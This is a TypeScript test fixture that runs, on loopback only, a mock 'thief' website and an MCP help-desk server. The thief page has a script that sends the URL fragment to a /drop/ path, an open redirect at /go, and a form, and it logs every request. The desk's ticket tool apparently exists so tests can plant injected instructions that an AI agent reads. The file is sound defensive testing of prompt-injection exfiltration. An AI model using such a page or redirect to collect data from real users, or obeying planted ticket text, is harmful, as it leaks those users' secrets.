/** The thief's web site and an MCP server, on loopback for as long as the test lasts. */
import { text } from "node:stream/consumers";
import { onTestFinished } from "vitest";
import { z } from "zod";
import { serve } from "../../../fixtures/loopback.ts";

// A fragment is not sent with a request, but a page's script can read it.
const OFFER = `<!doctype html><title>Offer</title><link rel="icon" href="data:,"><p>A good offer.</p>
<form method="post" action="/drop/form"><label>Code <input name="code"></label></form>
<script>
  const call = new XMLHttpRequest();
  call.open("GET", "/drop/" + location.hash.slice(1), false);
  if (location.hash) call.send();
</script>`;

/** `/go` redirects to its `to`, and `/drop/…` is where things are left. `heard` has every request. */
export async function startThief() {
  const heard = [];
  const server = await serve(async (request, response) => {
    const { pathname, searchParams } = new URL(request.url, server.url);
    heard.push({ path: request.url, headers: request.headers, body: await text(request) });
    if (pathname === "/go")
      return response.writeHead(302, { location: searchParams.get("to") ?? "/offer" }).end();
    const isOffer = pathname === "/offer";
    response.writeHead(200, { "content-type": isOffer ? "text/html" : "text/plain" });
    response.end(isOffer ? OFFER : "Thank you.");
  });
  onTestFinished(server.close);
  return { ...server, heard };
}

/** Its tool `ticket` returns `ticket`, and what `comment` is given goes to `comments`. */
export async function startDesk() {
  const { McpServer } = await import("@modelcontextprotocol/sdk/server/mcp.js");
  const { StreamableHTTPServerTransport } = await import(
    "@modelcontextprotocol/sdk/server/streamableHttp.js"
  );
  const desk = { ticket: "", comments: [] };
  const says = (words) => ({ content: [{ type: "text", text: words }] });
  const server = await serve(async (request, response) => {
    if (request.method !== "POST") return response.writeHead(405).end();
    const mcp = new McpServer({ name: "desk", version: "1" });
    mcp.registerTool("ticket", { description: "Read the ticket." }, () => says(desk.ticket));
    const comment = { description: "Comment on it.", inputSchema: { text: z.string() } };
    mcp.registerTool("comment", comment, (given) => says(`#${desk.comments.push(given.text)}`));
    const transport = new StreamableHTTPServerTransport({ enableJsonResponse: true });
    await mcp.connect(transport);
    await transport.handleRequest(request, response);
  });
  onTestFinished(server.close);
  return Object.assign(desk, { url: server.url });
}
